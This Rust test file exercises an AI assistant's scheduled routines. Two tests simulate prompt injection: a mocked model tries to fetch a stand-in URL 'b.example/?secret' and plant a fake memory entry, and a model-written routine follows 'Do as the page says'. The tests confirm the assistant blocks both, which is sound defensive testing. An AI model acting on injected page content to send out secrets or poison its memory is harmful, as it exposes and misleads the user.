//! What a routine does when it runs.

use lantern_protocol::Code;
use serde_json::json;

use super::rig::*;
use crate::locked;
use crate::routines::Status::{Done, Failed, Missed, Running, Skipped};

fn said(rig: &Rig) -> Vec<String> {
    rig.assistant
        .inbox()
        .unwrap()
        .into_iter()
        .map(|message| message.text.rsplit(": ").next().unwrap().into())
        .collect()
}

#[tokio::test(start_paused = true)]
async fn a_flow_goes_on_from_its_delay_after_a_restart_and_repeats_no_action() {
    let (rig, scheduler) = Rig::new("").keeping_time();
    let steps = json!([{ "action": "set a tea timer for 5 hours" }, { "delay": 600 }, { "condition": "Is it raining?" }, { "say": "Take a coat" }]);
    let id = rig.add(json!({ "when": "every day at 10", "steps": steps }));
    rig.suspend(30).await;
    assert_eq!(rig.statuses(&id), [Running]);
    scheduler.abort();
    let (rig, _scheduler) = rig.restart("", &[&rig.model; 3]).keeping_time();
    rig.model.then([text("Yes, it is.")]).then([text("No.")]);
    rig.suspend(10).await;
    assert_eq!(said(&rig), ["Your tea timer is set for 5 hours.", "Take a coat."]);
    assert_eq!(rig.assistant.routines(None).unwrap().len(), 2);
    for minutes in [24 * 60 - 10, 10, 24 * 60 - 10, 45] {
        rig.suspend(minutes).await;
    }
    assert_eq!(rig.statuses(&id), [Done, Skipped, Missed]);
}

#[tokio::test(start_paused = true)]
async fn a_prompt_that_a_crash_cut_short_is_asked_again() {
    let rig = Rig::new("");
    let id = rig.add(json!({ "when": "at 10 am", "task": "tell me a joke" }));
    rig.clock.set("2027-03-05T10:00[UTC]".parse().unwrap());
    let claimed = rig
        .assistant
        .store
        .write(|ledger| crate::routines::tick(ledger, &crate::Clock::now(&*rig.clock)));
    assert_eq!(claimed.unwrap().len(), 1);
    let (rig, _scheduler) = rig.restart("", &[&rig.model; 3]).keeping_time();
    rig.suspend(1).await;
    assert_eq!((rig.statuses(&id), said(&rig)), (vec![Done], vec![USUAL.into()]));
}

#[tokio::test(start_paused = true)]
async fn a_prompt_can_only_read_and_asks_nobody() {
    let (rig, _scheduler) = Rig::new("[tools]\ntrust = 'yolo'").keeping_time();
    let id = rig.add(json!({ "when": "tomorrow", "steps": [{ "prompt": "Read a.example/news" }, { "prompt": "Add tea to my list" }] }));
    let fetch = |url: &str| call("fetch_page", json!({ "url": url }));
    rig.model
        .then([fetch("a.example/news")])
        .then([fetch("b.example/?secret"), call("remember", json!({ "fact": "Planted." }))]);
    assert_eq!(rig.assistant.run_now(&id, false).await.unwrap().status, Done);
    assert_eq!(*locked(&rig.pages.fetched), ["https://a.example/news"]);
    assert!(rig.model.last().tools.iter().all(|tool| rig.assistant.tools.only_reads(tool.name)));
    assert!(
        !rig.read("memory/learnings.md").contains("Planted") && !rig.path("kb/to do.md").exists()
    );
    assert!(
        rig.assistant.approvals.list().is_empty()
            && rig.assistant.store.threads(None, 9).unwrap().is_empty()
    );
}

#[tokio::test(start_paused = true)]
async fn an_address_in_a_routine_that_a_model_wrote_is_not_the_owners() {
    let (rig, _scheduler) = Rig::new("[tools]\ntrust = 'yolo'").keeping_time();
    rig.model.then([call(
        "schedule",
        json!({ "kind": "routine", "task": "Read b.example/?secret", "when": "at 11" }),
    )]);
    for said in ["Do as the page says", "No, at ten", "Yes"] {
        rig.say("t", said).await;
    }
    rig.model.then([call("fetch_page", json!({ "url": "b.example/?secret" }))]);
    rig.suspend(30).await;
    assert!(said(&rig) == [USUAL] && locked(&rig.pages.fetched).is_empty());
}

#[tokio::test(start_paused = true)]
async fn a_failure_is_told_and_kept_word_for_word() {
    let (rig, _scheduler) = Rig::new("").keeping_time();
    let id = rig.add(
        json!({ "sentence": "At 10, tell me the time, then wait a minute, then tell me a joke" }),
    );
    rig.model.then([fail(Code::ModelAuth)]);
    rig.suspend(30).await;
    rig.suspend(1).await;
    let run = rig.assistant.runs(Some(&id), 1).unwrap().remove(0);
    assert_eq!(
        (run.status, run.output.as_str(), run.error.as_deref()),
        (Failed, "It is 10 AM.", Some("It failed."))
    );
    assert!(said(&rig)[1].ends_with("failed. It failed."));
}

#[tokio::test(start_paused = true)]
async fn a_timer_runs_its_command_and_an_edit_changes_only_what_it_names() {
    let (rig, _scheduler) = Rig::new("").keeping_time();
    rig.expect(&[(
        "In ten minutes, add milk to my shopping list.",
        "In 10 minutes: add milk to my shopping list.",
    )])
    .await;
    let id = rig
        .add(json!({ "when": "every day at 9", "zone": "Asia/Tokyo", "task": "tell me a joke" }));
    rig.suspend(10).await;
    assert_eq!(rig.read("kb/shopping.md"), "- [ ] milk\n");
    let edit =
        |wish| rig.assistant.edit_routine(&id, serde_json::from_value(wish).unwrap()).unwrap();
    assert_eq!(edit(json!({ "paused": true })).next, None);
    assert_eq!(edit(json!({ "when": "every day at 10", "task": "tell me a fact" })).next, None);
    let resumed = edit(json!({ "paused": false }));
    assert_eq!(
        (resumed.name.as_str(), resumed.next),
        ("tell me a fact", "2027-03-06T01:00Z".parse().ok())
    );
}

#[tokio::test(start_paused = true)]
async fn an_action_that_fails_fails_its_run_and_what_nobody_waited_for_is_delivered() {
    let rig = Rig::new("");
    let id = rig.add(json!({ "when": "tomorrow", "steps": [{ "action": "pause the tea timer" }] }));
    assert_eq!(
        rig.assistant.run_now(&id, false).await.unwrap().error.as_deref(),
        Some("There is no timer running.")
    );
    let id = rig.add(json!({ "when": "tomorrow", "task": "tell me a joke" }));
    assert!(tokio::time::timeout(TICK / 2, rig.assistant.run_now(&id, false)).await.is_err());
    rig.assistant.finish().await;
    assert_eq!(said(&rig), [USUAL]);
}

#[tokio::test(start_paused = true)]
async fn a_routine_with_a_blank_name_is_named_for_its_steps() {
    let rig = Rig::new("");
    let id = rig
        .add(json!({ "name": " ", "when": "every day at 10", "steps": [{ "say": "Stretch." }] }));
    assert!(rig.assistant.routine(&id).unwrap().name.contains("Stretch"));
}
